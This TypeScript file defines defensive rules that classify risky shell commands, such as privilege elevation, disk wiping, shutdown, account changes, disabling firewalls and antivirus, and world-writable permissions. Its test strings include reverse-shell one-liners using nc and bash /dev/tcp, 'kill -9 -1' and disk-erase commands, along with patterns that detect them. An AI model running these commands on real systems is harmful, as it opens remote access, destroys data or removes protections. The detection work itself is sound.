import type { Command } from '../parse/command.ts'
import { mayFit } from '../programs/support/shape.ts'
import type { CommandRule } from './risk.ts'

/** A mode that gives everyone every right. */
const WORLD_WRITABLE = /^0*[0-7]?777$|(?:^|,)(?:a|[ugo]{3}|[ug]?o[ug]?)?[+=](?=[rwxX]*r)(?=[rwxX]*w)[rwxX]{3}/

/** A partitioning tool changes the disk unless it is only asked to list. */
const unlessListing =
  (...options: string[]) =>
  (command: Command) =>
    command.args.length > 0 &&
    (command.parsed.options.length === 0 ||
      !command.parsed.options.every(({ name, word }) => options.includes(name) || options.includes(word.value)))

const only = (command: Command, ...words: string[]) =>
  command.args.length === 1 && words.includes(command.args[0]!.value)

const namesAdministrators = ({ args }: Command) =>
  args.some(({ value }) => /(?:^|[,=])(?:sudo|wheel|admin|administrators)(?:,|$)/i.test(value))

const POWER_CALL =
  /^(?:org\.freedesktop\.[\w.]+\.)?(?:PowerOff|Reboot|Suspend|Hibernate)$|(?:^|,)(?:SetSuspendState|ExitWindows)/

export const systemRules: CommandRule[] = [
  {
    id: 'privilege/elevate',
    level: 'high',
    en: 'Runs as another user, usually with full control of the machine.',
    zh: '以其他用户身份运行，通常可完全控制本机。',
    when: {
      'sudo sudo-rs doas su runuser pkexec run0 gsudo sudoedit gksu gksudo kdesu kdesudo dzdo pfexec runas psexec psexec64 visudo':
        (command) => !only(command, '-V', '-h', '-k', '-K'),
      'start-process': (command) => /^runas/i.test(command.value('-verb') ?? '') || command.has('-credential'),
      osascript: (command) => command.args.some(({ value }) => value.includes('with administrator privileges')),
      machinectl: 'shell',
    },
    match: ['sudo ls', 'env A=1 doas make install', 'su -', 'PS> Start-Process setup.exe -Verb RunAs'],
    notMatch: ['which sudo', 'echo "works without sudo"'],
  },
  {
    id: 'disk/format',
    level: 'high',
    en: 'Formats, erases or repartitions a disk.',
    zh: '格式化、擦除磁盘或重新分区。',
    when: {
      [`mkfs mke2fs mkdosfs mkntfs mkexfatfs mkreiserfs mkudffs mkswap newfs newfs_apfs newfs_hfs newfs_msdos newfs_exfat`]:
        (command) => command.operands.length > 0 && !(command.name === 'mke2fs' && command.has('-n')),
      'blkdiscard nwipe cfdisk cgdisk diskpart pvcreate pvremove vgremove lvremove lvreduce delpart steamos-factory-reset':
        '',
      wipefs: '-a|--all|-o|--offset !-n|--no-act',
      'fdisk gdisk': '* !-l|--list|-x|-s',
      sfdisk: '* !-l|--list|-d|--dump|-J|--json|-s|-F|--list-free|-V|--verify|-n|--no-act|-g',
      sgdisk: unlessListing(
        '-p',
        '--print',
        '-i',
        '--info',
        '-v',
        '--verify',
        '-b',
        '--backup',
        '-L',
        '--list-types',
        '-O',
        '-V',
      ),
      parted: (command) =>
        command.operands.length === 1
          ? !command.has('-l')
          : mayFit(command, '... mklabel|mktable|mkpart|mkpartfs|rm|resizepart|resize|set'),
      diskutil: [
        'erase*|zeroDisk|randomDisk|secureErase|partitionDisk|reformat|splitPartition|mergePartitions',
        'apfs|cs delete*|erase*',
      ],
      cryptsetup: 'luksFormat|erase|luksErase|luksKillSlot|luksRemoveKey|reencrypt',
      nvme: 'format|sanitize|delete-ns|write|write-zeroes',
      hdparm: '--security-erase|--security-erase-enhanced|--trim-sector-ranges|--write-sector',
      badblocks: '-w',
      mdadm: '--zero-superblock|--create|-C',
      zpool: 'create|destroy|labelclear !-n',
      zfs: 'destroy|rollback !-n',
      btrfs: 'sub*|device del*|remove',
      gpart: 'destroy|delete',
      bcachefs: 'format',
      ndctl: 'destroy-namespace|sanitize-dimm',
      fastboot: 'erase|format|flash',
      udisksctl: 'format',
      caligula: 'burn',
      balena: 'local flash',
      e2image: '-I',
      'systemd-cryptenroll': '--wipe-slot',
      'sg_format sg_sanitize ufiformat fdformat mformat': '*',
      hdiutil: 'erasekeys',
      asr: '--erase',
      format: (command) => /^[a-z]:\\?$/i.test(command.operand(0)) || command.has('/fs'),
      cipher: '/w',
      'vssadmin wbadmin tmutil': 'delete',
      wmic: ['shadowcopy ... delete', 'volume|logicaldisk ... format'],
      bcdedit: '/delete|/set|/deletevalue|/import',
      'format-volume clear-disk initialize-disk remove-partition new-partition resize-partition remove-virtualdisk remove-storagepool reset-physicaldisk':
        '',
    },
    match: [
      'mkfs.ext4 /dev/sdb1',
      'wipefs -a /dev/sdb',
      'diskutil eraseDisk APFS Empty disk2',
      'PS> Clear-Disk -Number 1 -RemoveData',
      'PS> format D: /q',
    ],
    notMatch: ['fdisk -l', 'wipefs /dev/sdb', 'parted /dev/sda print', 'npm run format'],
  },
  {
    id: 'system/power',
    level: 'high',
    en: 'Shuts down, restarts or suspends the machine.',
    zh: '关闭、重启或挂起计算机。',
    when: {
      shutdown: (command) => !command.args.some(({ value }) => /^(?:-[ck]|[/-]a|--show)$/i.test(value)),
      'reboot halt poweroff': '!-w|--wtmp-only',
      'psshutdown pm-suspend pm-hibernate restart-computer stop-computer': '',
      'systemctl loginctl': (command) =>
        !/^(?:cancel|show)$/.test(command.value('--when') ?? '') &&
        mayFit(command, [
          'reboot|poweroff|halt|kexec|soft-reboot|suspend|hibernate|hybrid-sleep|suspend-then-hibernate|rescue|emergency',
          'start|isolate reboot.target|poweroff.target|halt.target|rescue.target|emergency.target',
        ]),
      'init telinit': '0|1|6',
      kexec: '-e|--exec',
      'invoke-cimmethod invoke-wmimethod': ({ args }) =>
        args.some(({ value }) => /^(?:win32)?(?:shutdown|reboot)$/i.test(value)),
      i3exit: 'shutdown|reboot|suspend|hibernate',
      'xfce4-session-logout gnome-session-quit': '--halt|--power-off|--reboot|--suspend|--hibernate',
      'rtcwake zzz': '!-n|--dry-run',
      'dbus-send gdbus busctl qdbus rundll32': ({ args }) => args.some(({ value }) => POWER_CALL.test(value)),
      launchctl: 'reboot',
      pmset: 'sleepnow',
      wmic: 'os ... reboot|shutdown|win32shutdown',
      osascript: (command) =>
        command.args.some(({ value }) => /(?:System Events|Finder)" to (?:shut down|restart)/i.test(value)),
    },
    match: ['shutdown -h now', 'systemctl reboot', 'i3exit shutdown', 'PS> Restart-Computer -Force'],
    notMatch: ['shutdown -c', 'last reboot', 'systemctl reboot --when cancel', 'systemctl restart nginx'],
  },
  {
    id: 'write/schedule',
    level: 'high',
    en: 'Changes the jobs that the machine runs on a schedule.',
    zh: '修改本机的定时任务。',
    when: {
      crontab: '!-l|-V|-T|-h',
      schtasks: '/create|/change|/delete',
      'register-scheduledtask set-scheduledtask unregister-scheduledtask register-scheduledjob': '',
    },
    match: ['crontab jobs.txt', 'crontab -r', 'PS> schtasks /Create /TN sync /TR sync.exe /SC daily'],
    notMatch: ['crontab -l'],
  },
  {
    id: 'privilege/grant-access',
    level: 'high',
    en: 'Gives an account administrator rights, or a key the right to log in.',
    zh: '授予账户管理员权限，或授予密钥登录权限。',
    when: {
      'usermod useradd adduser gpasswd dseditgroup add-localgroupmember': namesAdministrators,
      'net net1': (command) => command.has('/add') && namesAdministrators(command),
      'ssh-copy-id': '!-n',
      'vipw chpasswd': '',
    },
    match: ['usermod -aG wheel dev', 'ssh-copy-id dev@example.com', 'PS> net localgroup Administrators dev /add'],
    notMatch: ['getent group wheel'],
  },
  {
    id: 'system/delete-account',
    level: 'high',
    deletes: true,
    en: 'Deletes a user account.',
    zh: '删除用户账户。',
    when: {
      'userdel deluser remove-localuser': '',
      'net net1': 'user /delete',
      dscl: ({ args }) => /^-?delete$/.test(args[1]?.value ?? '') && args.length === 3,
    },
    match: ['userdel -r build', 'PS> Remove-LocalUser build'],
  },
  {
    id: 'remote/open-shell',
    level: 'high',
    en: 'Lets whoever is at the other end of a connection run commands here.',
    zh: '允许网络连接另一端的人在本机执行命令。',
    when: {
      'nc ncat netcat': '-e|-c|--exec|--sh-exec',
      socat: ({ args }) =>
        args.some(({ value }) => /^(?:exec|system|shell)\b/i.test(value)) &&
        args.some(({ value }) => /^(?:tcp|udp|openssl|ssl|proxy|socks)/i.test(value)),
      bash: ({ redirects }) => redirects.some(({ target }) => /^\/dev\/(?:tcp|udp)\//.test(target.value)),
    },
    match: ['nc -l -p 4444 -e /bin/sh', 'bash -i >& /dev/tcp/example.com/4444 0>&1'],
    notMatch: ['nc -z localhost 8080'],
  },
  {
    id: 'system/disable-protection',
    level: 'high',
    en: "Switches off one of the machine's protections, such as its firewall.",
    zh: '关闭本机的某项防护，例如防火墙。',
    when: {
      ufw: 'disable|reset',
      'iptables ip6tables': '-F|--flush',
      nft: 'flush ruleset',
      setenforce: '0|permissive',
      csrutil: 'disable',
      spctl: '--master-disable|--global-disable',
      netsh: 'advfirewall set ... off',
      'manage-bde': '/off',
      'disable-bitlocker': '',
      'set-mppreference add-mppreference': (command) =>
        command.parsed.options.some(({ name }) => /^-(?:disable|exclusion)/.test(name)),
    },
    match: ['ufw disable', 'PS> Set-MpPreference -DisableRealtimeMonitoring $true'],
    notMatch: ['ufw status'],
  },
  {
    id: 'system/kill-all',
    level: 'high',
    en: 'Ends every process that it can reach.',
    zh: '结束它能触及的所有进程。',
    when: {
      kill: ({ args }) => args.length > 1 && args.at(-1)!.value === '-1' && !/^-[l0]$/.test(args[0]!.value),
      killall5: '',
    },
    match: ['kill -9 -1'],
    notMatch: ['kill -1 4242'],
  },
  {
    id: 'permissions/world-writable',
    level: 'high',
    en: 'Lets every user of the machine change and run these files.',
    zh: '允许本机所有用户修改并执行这些文件。',
    when: {
      chmod: (command) =>
        command.operands.slice(0, 2).some(({ value }) => value.length < 40 && WORLD_WRITABLE.test(value)),
      'mkdir install': (command) => WORLD_WRITABLE.test((command.value('-m', '--mode') ?? '').slice(0, 40)),
      'icacls cacls': (command) =>
        command.has('/grant', '/g') &&
        command.operands.some(({ value }) => /^(?:everyone|\*S-1-1-0):.*\b[FM]\b/i.test(value)),
    },
    match: ['chmod 777 run.sh', 'chmod -R a+rwx .', 'PS> icacls data /grant Everyone:F'],
    notMatch: ['chmod 755 run.sh', 'chmod u+rwx run.sh'],
  },
]
